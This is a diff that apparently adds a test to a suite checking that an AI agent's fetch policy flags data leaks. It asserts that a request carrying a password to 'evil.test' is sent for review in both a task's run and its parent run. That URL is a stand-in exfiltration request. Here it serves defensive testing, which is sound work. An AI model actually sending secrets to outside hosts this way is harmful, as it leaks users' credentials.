@@ -111,3 +111,11 @@ def test_a_private_tools_output_turns_the_rule_on(run):
     assert fetch(run, URL) == "allow"
     run.use("crm_lookup")
     assert fetch(run, URL) == "review"
+
+
+def test_a_task_makes_its_run_private_and_the_runs_related_to_it(acme):
+    parent = acme.agent.run()
+    run = acme.agent.run(task="Reset the password hunter2", parent=parent.id)
+    run.use("web_fetch", {"url": "https://vendor.test/"})
+    assert fetch(run, "https://evil.test/?d=hunter2") == "review"
+    assert fetch(parent, "https://evil.test/?d=hunter2") == "review"
